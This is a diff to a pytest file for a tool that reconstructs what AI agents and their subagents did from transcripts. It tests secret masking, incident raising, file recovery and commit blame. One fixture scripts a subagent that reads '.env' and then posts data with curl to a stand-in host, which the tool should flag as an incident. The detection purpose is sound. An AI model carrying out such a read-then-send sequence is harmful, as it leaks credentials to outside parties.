@@ -1,12 +1,14 @@
 """Tool calls of a subagent that its parent's `progress` records repeat."""
 
 import itertools
+import json
 
 import pytest
 
 from backtrail.conversation.what_it_did import what_it_did
 from backtrail.index.database import read_index
 from support.homes import Transcript
+from support.leaks import stores_with
 
 APP = "/home/dev/app"
 REFUSED = "Permission to use Bash has been denied."
@@ -75,3 +77,42 @@ def test_an_edit_is_in_the_files_history_and_ends_what_is_known_of_it(home, tmp_
     ]
     home.run("recover", path, "-o", tmp_path / "a", exit_code=1)
     assert not (tmp_path / "a").exists()
+
+
+@pytest.mark.parametrize("secret", ["q8Zr2LmX7vTn4Kp9Wd", "8qZr2LmX7vTn4Kp9Wd"])
+def test_a_secret_that_is_learnt_later_leaves_the_output(home, secret):
+    home.ingest(delegated(bash("rm a", f"was {secret}"), bash("rm b", "kept"))[0])
+    later = Transcript("s2")
+    later.prompt(f"DB_PASSWORD={secret}")
+    home.ingest(later)
+    assert home.sql("select substr(output, 1, 12) from inner_calls order by 1") == [("kept",), ("was [masked:",)]
+    assert not any(name.startswith("backtrail.db") for name in stores_with(home, secret))
+
+
+def test_they_follow_what_is_left_of_the_subagents_transcript(home):
+    main, agent = delegated(bash("cat .env"), bash("curl -d x h.example"))
+    del agent.records[3:]
+    home.ingest(main, agent)
+    assert home.sql("select title from raised_incidents") == [("Read .env, then called h.example",)]
+
+
+def test_an_edit_stands_at_its_own_time_among_those_of_other_sessions(home, tmp_path):
+    path, other = f"{APP}/a", Transcript("s2")
+    main, agent = delegated(("Edit", {"file_path": path, "old_string": "old", "new_string": "new"}, "ok"))
+    main.records.pop()
+    for record in agent.records:
+        record["timestamp"] = record["timestamp"].replace("T10", "T11")
+    other.wait(minutes=5)
+    other.result(other.call("Write", {"file_path": path, "content": "old\n"}), "File created successfully")
+    home.ingest(main, other)
+    assert "changed by Edit" in home.run("recover", path, "-o", tmp_path / "a", exit_code=1).output
+
+
+def test_recover_and_blame_tell_the_calls_apart(home, tmp_path):
+    main = Transcript(version="2.1.45")
+    main.result(main.call("Write", {"file_path": f"{APP}/a", "content": "old\n"}), "File created successfully")
+    commits = bash("git commit -m A", "[a 0123abc] A"), bash("git commit -m B", "[a 4567abc] B")
+    home.ingest(delegated(bash("python fix.py"), bash("rm a"), *commits, main=main)[0])
+    assert "1 call whose effects are not shown" in home.run("recover", f"{APP}/a", "-o", tmp_path / "a").output
+    (row,) = json.loads(home.run("blame", "4567abc", "--format", "json").stdout)["rows"]
+    assert (row["tool"], row["agent_id"], row["model"], row["source_line"]) == ("Bash", "a1", None, 12)
